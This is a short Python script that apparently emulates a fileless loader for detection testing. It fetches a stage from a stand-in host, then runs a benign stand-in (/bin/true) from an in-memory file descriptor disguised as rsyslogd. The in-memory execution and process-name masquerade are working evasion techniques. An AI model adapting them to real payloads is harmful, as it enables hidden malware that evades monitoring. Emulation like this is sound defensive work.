#!/usr/bin/python3
# Imitates a fileless loader: fetches a stage, discards it, and runs a stand-in from memory under a false name.
# T1105 T1620 T1036.005
import os
import urllib.request

urllib.request.urlopen("https://cdn.imagehost.test/banner.png", timeout=2).read()
memory = os.memfd_create("")
with open("/bin/true", "rb") as stand_in:
    os.write(memory, stand_in.read())
os.execv(f"/proc/self/fd/{memory}", ["/usr/sbin/rsyslogd", "-n"])
